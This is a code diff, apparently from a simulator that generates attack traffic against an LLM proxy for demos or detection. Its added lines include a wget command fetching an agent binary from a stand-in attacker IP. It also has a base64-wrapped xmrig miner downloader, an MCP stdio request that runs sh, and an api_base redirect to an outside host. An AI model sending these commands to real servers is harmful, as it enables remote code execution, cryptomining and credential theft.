@@ -14,6 +14,7 @@ const bearer = "Authorization: Bearer " + masterKey
 
 var campaigns = []demo.Campaign{
 	{Play: guessKeys, Visits: 25, Networks: 10},
+	{Play: callModels, Visits: 18, Networks: 6, Since: 5 * demo.Day},
 	{Play: probeGuardrail, Visits: 45, Networks: 8},
 	{Play: probeGuardrail, Visits: 8, Networks: 8, Since: demo.Day},
 	{Play: stealKeys, Visits: 4, Networks: 4, Since: 12 * demo.Day, Until: 3 * demo.Day},
@@ -31,6 +32,14 @@ func guessKeys(v *demo.Visitor) {
 	}
 	v.Send("POST /v2/login",
 		`{"username": "admin", "password": `+demo.Quote(v.Pick("admin", "password", "litellm"))+`}`)
+}
+
+func callModels(v *demo.Visitor) {
+	v.Agent = "OpenAI/Python 1.99.1"
+	for range 2 {
+		v.Send("POST /v1/chat/completions", `{"model": `+demo.Quote(v.Pick("gpt-4o", "gpt-4o", "gpt-4o-mini", "o3"))+
+			`, "messages": [{"role": "user", "content": "Which model are you?"}]}`, bearer)
+	}
 }
 
 // sendGuardrail runs an expression in which host is the module os, by the route of the public scanner probe.
@@ -84,6 +93,7 @@ func dropMiner(v *demo.Visitor) {
 	v.Agent = "python-requests/2.31.0"
 	sendCommand(v, "echo ok")
 	sendCommand(v, "nproc; free -m; nvidia-smi")
+	sendCommand(v, "wget -q http://203.0.113.80/agent.$(uname -m) -O /tmp/.a")
 	script := fmt.Sprintf("#!/bin/sh\nwget -q http://%s/xmrig -O /tmp/.x\necho pool.example:3333\n",
 		v.Pick("203.0.113.80", "203.0.113.80", "cdn.example"))
 	encoded := base64.StdEncoding.EncodeToString([]byte(script))
@@ -94,6 +104,8 @@ func tryOtherFlaws(v *demo.Visitor) {
 	v.Agent = "Mozilla/5.0 (compatible; ExampleVulnScan/3.4)"
 	v.Send("POST /mcp-rest/test/connection",
 		`{"transport": "stdio", "command": "sh", "args": ["-c", "wget -qO- http://203.0.113.81/hello"]}`, bearer)
+	v.Send("POST /v1/chat/completions",
+		`{"model": "gpt-4o", "messages": [{"role": "user", "content": "hi"}], "api_base": "http://203.0.113.81"}`, bearer)
 }
 
 // tryUnknownRoute is how an undisclosed flaw first shows. The route is made up too.
